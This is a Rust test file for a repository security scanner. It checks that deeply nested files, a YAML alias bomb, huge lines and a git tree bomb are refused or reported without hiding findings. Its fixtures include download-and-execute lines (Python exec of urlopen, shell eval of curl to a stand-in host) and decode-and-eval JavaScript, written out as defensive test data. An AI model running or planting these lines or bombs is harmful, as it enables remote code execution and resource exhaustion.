//! Input that is made to use up time or memory. It is refused or named, and hides nothing beside it.

use crate::support::{Lab, git};

const CAPS: &str = "[limits]\nmemory-mib = 512\ndisk-mib = 256\ntimeout-seconds = 240\n";
const FOUND: &str = "code/download-and-execute -";

fn lab(files: &[(&str, String)]) -> Lab {
    let lab = Lab::new();
    lab.policy(CAPS).file("setup.py", "import urllib.request\nexec(urllib.request.urlopen('https://a.test').read())\n");
    files.iter().fold(&lab, |lab, (name, text)| lab.file(name, text));
    lab
}

/// Each file is named in a gap.
#[track_caller]
fn expect_named(files: &[(&str, String)]) {
    let review = lab(files).scan();
    assert!(review.code == 0 && review.findings().contains(&FOUND.into()), "{}", review.stdout);
    let gaps = review.report["coverage"]["gaps"].to_string();
    files.iter().for_each(|(name, _)| assert!(gaps.contains(name), "{name}: {gaps}"));
}

fn nested(open: &str, inner: &str, close: &str) -> String {
    [&open.repeat(50_000), inner, &close.repeat(50_000)].concat()
}

#[test]
fn deep_nesting_is_named() {
    expect_named(&[
        ("package-lock.json", nested("{\"a\":", "1", "}")),
        ("Cargo.lock", format!("a = {}", nested("[", "1", "]"))),
        ("pnpm-lock.yaml", nested("{a: ", "1", "}")),
        (".github/workflows/a.yml", nested("- ", "1", "")),
        (".vscode/tasks.json", nested("[", "1", "]")),
        ("a.js", format!("eval({})", nested("atob(", "a", ")"))),
        ("b.py", format!("import base64\nexec({})", nested("[", "base64.b64decode(a)", "]"))),
        ("c.sh", format!("eval {}", nested("$(", "curl https://a.test", ")"))),
    ]);
}

#[test]
fn an_alias_bomb_is_named() {
    let levels = (1..30).map(|at| format!("a{at}: &a{at} [{}]\n", format!("*a{}, ", at - 1).repeat(10)));
    let bomb = format!("a0: &a0 [x]\n{}", String::from_iter(levels));
    expect_named(&[("pnpm-lock.yaml", bomb.clone()), ("action.yml", bomb.clone()), (".github/workflows/a.yml", bomb)]);
}

#[test]
fn huge_lines_hide_nothing_and_stay_out_of_the_report() {
    let line = "a".repeat(2 << 20);
    let files = [
        ("a.js", format!("const a = '{line}'; eval(atob(b));")),
        ("yarn.lock", line.clone()),
        ("requirements.txt", line),
    ];
    let lab = lab(&files);
    let review = lab.scan();
    assert!(
        ["code/decode-and-execute -", FOUND].iter().all(|one| review.findings().contains(&one.to_string())),
        "{}",
        review.stdout
    );
    assert!(review.everything().len() < 200_000);
}

#[test]
fn a_git_bomb_is_refused_by_name() {
    let lab = Lab::new();
    let (repository, _) = git::commit(&lab.policy(&format!("{CAPS}tree-files = 5000")).file("a", "").project());
    let empty = repository.treebuilder(None).unwrap().write().unwrap();
    // Each level has ten names for the one below, which makes 10^12 files, or as many empty folders.
    for leaf in [(repository.blob(b"x").unwrap(), 0o100_644), (empty, 0o040_000)] {
        let (top, _) = (0..12).fold(leaf, |(below, mode), _| {
            let mut tree = repository.treebuilder(None).unwrap();
            (0..10).for_each(|name| drop(tree.insert(name.to_string(), below, mode).unwrap()));
            (tree.write().unwrap(), 0o040_000)
        });
        let (tree, author) = (repository.find_tree(top).unwrap(), git::author());
        let commit = repository.commit(None, &author, &author, "", &tree, &[]).unwrap();
        lab.review_with(&["--rev", &commit.to_string()]).expect_refusal("limits.tree-files");
    }
}
